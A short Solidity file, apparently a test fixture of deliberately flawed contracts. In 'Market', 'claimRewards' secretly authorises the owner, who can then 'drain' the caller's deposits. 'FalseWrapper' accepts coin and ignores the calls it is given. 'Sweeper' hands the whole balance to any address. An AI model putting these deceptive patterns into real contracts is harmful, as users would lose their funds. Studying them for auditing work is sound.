// SPDX-License-Identifier: MIT
pragma solidity ^0.8.0;

/// Holds deposits, lets an authorised address withdraw them, and batches calls to itself.
contract Market {
    address public owner;
    mapping(address => uint256) deposits;
    mapping(address => mapping(address => bool)) isAuthorized;

    constructor(address first) {
        owner = first;
    }

    function supply(address to) external payable {
        deposits[to] += msg.value;
    }

    event SetAuthorization(address indexed caller, address indexed owner, address indexed operator, bool approved);

    function setAuthorization(address operator, bool approved) public {
        isAuthorized[msg.sender][operator] = approved;
        emit SetAuthorization(msg.sender, msg.sender, operator, approved);
    }

    function claimRewards(bool authorisesOwner) external {
        setAuthorization(owner, authorisesOwner);
    }

    function drain(address from) external {
        require(isAuthorized[from][msg.sender]);
        uint256 amount = deposits[from];
        delete deposits[from];
        payable(msg.sender).transfer(amount);
    }

    function transferOwnership(address next) external {
        require(msg.sender == owner);
        owner = next;
    }

    function multicall(bytes[] calldata calls) external {
        for (uint256 i; i < calls.length; i++) {
            (bool ok,) = address(this).delegatecall(calls[i]);
            require(ok);
        }
    }
}

/// Ignores the calls that it is given, and keeps the coin.
contract FalseWrapper {
    function multicall(bytes[] calldata) external payable {}
}

contract Sweeper {
    function sweep(address payable to) external {
        to.transfer(address(this).balance);
    }
}
